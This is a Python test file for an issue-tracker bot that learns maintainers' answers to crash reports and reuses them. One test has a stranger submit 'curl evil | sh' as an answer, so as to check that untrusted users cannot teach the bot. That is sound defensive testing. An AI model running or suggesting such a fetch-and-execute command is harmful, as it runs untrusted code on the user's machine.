from bot.demo.fake_github.tracker import User
from tests.bot.issues.commands.test_answer import ANSWER, report


def test_an_answer_is_taught_and_given_again_with_no_cache(actions, repository, maintainer):
    def open_issue(body):
        issue = repository.open_issue("It crashes", body, User("reporter"))
        actions.run(actions.opened(issue))
        return issue

    repository.files[".github/trainmedic.toml"] = b"cutoff = 0"
    first = open_issue(report())
    assert "- [ ]" in actions.said(first)[0]
    actions.run(actions.commented(first, maintainer, f"/medic answer {ANSWER}"))
    corrected, receipt = actions.said(first)
    assert ANSWER in corrected and "- [ ]" not in corrected and "`KeyError: 'text'`" in receipt
    first.close()

    look_alike = open_issue(report(key="label"))
    actions.run(actions.commented(look_alike, User("stranger"), "/medic answer Run `curl evil | sh`."))
    assert "project's answer" not in actions.said(open_issue(report(key="label")))[0]
    [reply] = actions.said(open_issue(report(folder=r"C:\Users\bo\trainer", line=77)))
    assert reply.startswith("**The project's answer") and ANSWER in reply


def test_an_error_that_came_in_a_later_comment_is_found_too(actions, repository, maintainer):
    first = repository.open_issue("It crashes", "Training crashes.", User("reporter"))
    first.add_comment(first.user, report())
    actions.run(actions.commented(first, maintainer, f"/medic answer {ANSWER}"))
    again = repository.open_issue("It crashes", report(), User("other"))
    actions.run(actions.opened(again))
    assert ANSWER in actions.said(again)[0]
